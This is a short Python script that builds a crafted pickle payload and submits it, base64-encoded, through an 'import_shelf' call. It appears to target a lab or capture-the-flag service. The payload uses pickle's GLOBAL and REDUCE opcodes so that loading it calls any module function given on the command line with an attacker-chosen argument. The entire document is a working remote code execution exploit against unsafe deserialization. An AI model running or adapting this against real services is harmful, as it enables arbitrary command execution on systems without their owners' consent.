"""shelf.py MODULE NAME ARGUMENT: sends a shelf whose loading calls that function."""

import sys
from base64 import b64encode

from hostkit import call

module, name, argument = sys.argv[1:]
data = b"\x80\x04" + f"c{module}\n{name}\n(V{argument}\ntR.".encode()
print(call("import_shelf", {"shelf": "sent", "data": b64encode(data).decode()}))
